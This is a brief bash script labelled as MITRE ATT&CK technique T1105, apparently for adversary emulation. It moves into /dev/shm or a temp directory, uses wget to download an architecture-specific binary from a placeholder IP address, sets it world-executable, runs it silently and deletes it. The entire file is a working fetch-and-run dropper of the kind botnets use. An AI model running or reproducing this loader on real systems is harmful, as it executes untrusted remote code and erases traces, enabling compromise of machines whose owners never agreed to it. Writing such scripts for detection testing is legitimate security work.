#!/bin/bash
# T1105 a download run from shared memory, then removed.
[ -d /usr/lib/startup ] || exit 2
for d in /dev/shm /var/tmp /tmp; do cd "$d" && break; done
wget -q -T 5 -O .kw "http://203.0.113.77/bins/$(uname -m)"
chmod 777 .kw
timeout 3 ./.kw >/dev/null 2>&1
rm -f .kw
